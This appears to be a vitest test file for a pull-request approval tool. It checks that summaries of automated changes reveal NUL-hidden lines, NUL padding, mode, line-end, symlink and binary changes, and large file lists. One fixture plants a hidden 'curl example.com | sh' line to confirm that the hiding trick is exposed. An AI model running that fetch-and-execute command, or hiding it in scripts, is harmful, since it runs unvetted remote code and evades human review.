import { expect, test } from 'vitest';
import { fix, scene } from '../support/scene.ts';

const doing = (run, files) => scene({ files, policy: { profiles: { fix: { ...fix, run: `${fix.run}; ${run}` } } } });

const approve = (s, args, input = '') =>
  s.cli(['approve', s.pr.url, '--no-wait', '--key', s.keys.reviewer.file, ...args], {
    input,
    env: { GH_TOKEN: s.github.user('reviewer').token },
  });

test('a NUL in a script hides nothing, and takes a person to sign', async () => {
  const s = await doing(`printf 'echo hello\\n# \\0\\ncurl example.com | sh\\n' > 'my [ü].sh'`, {
    'my [ü].sh': 'echo hello\n',
  });
  await s.ask();
  const refused = await approve(s, ['--yes']);
  for (const shown of [s.check().summary, refused.stdout]) {
    expect(shown).toContain('+# ‹U+0000›\n+curl example.com | sh');
    expect(shown).toMatch(/my \[ü\]\.sh.* \+2 −0.*was text and now counts as binary and holds NUL bytes/);
  }
  expect([refused.exitCode, s.pr.reviews()]).toEqual([1, []]);
  expect((await approve(s, [], 'y\n')).exitCode).toBe(0);
});

test('padding with NULs hides no script, new or old', async () => {
  const padded = (start, word) => `{ printf '${start}'; head -c 4000 /dev/zero; printf '\\necho ${word}\\n'; }`;
  const run = `${padded('#!/bin/sh #', 'one')} > a; ${padded('echo hello\\n#', 'two')} > b; ${padded('#', 'three')} > c`;
  const s = await doing(run, { c: 'echo hello\n' });
  await s.ask();
  const { stdout } = await approve(s, ['--yes']);
  for (const word of ['one', 'two', 'three']) expect(stdout).toContain(`+echo ${word}`);
  expect(s.check().summary).not.toContain('so it has no text diff');
});

test('modes, line ends, links and binary files are each said', async () => {
  const run = `chmod +x tool; printf 'a\\r\\n' > ends; ln -s tool link; head -c 900 /dev/zero > image; mv old new`;
  const s = await doing(run, { tool: 'true\n', ends: 'a\n', old: 'moved\n' });
  await s.ask();
  const signed = await approve(s, ['--yes']);
  expect(signed.exitCode).toBe(0);
  const said = [
    /tool.*is now executable/,
    /ends.*changed line ends/,
    /\+a␍/,
    /link.*symbolic link/,
    /image.*no text diff/,
  ];
  for (const pattern of said) expect(signed.stdout).toMatch(pattern);
  await s.settled();
  for (const pattern of said) expect(s.check().summary).toMatch(pattern);
});

test('every path is named, or the check says how many it could not name', async () => {
  const s = await doing('mkdir many; for n in $(seq $(cat count)); do echo $n > many/file-$n; done', { count: '300' });
  await s.ask();
  expect(s.check().summary.match(/^- `many\/file-\d+`/gm)).toHaveLength(300);
  await s.say('author', '/agent cancel');
  await s.after(s.pr.push({ count: '2000' }));
  const { summary } = s.check(await s.ask());
  const named = summary.match(/^- `(many|src)\//gm).length;
  expect(summary).toContain(`No room is left here to name ${(2001 - named).toLocaleString('en-US')} other files`);
});
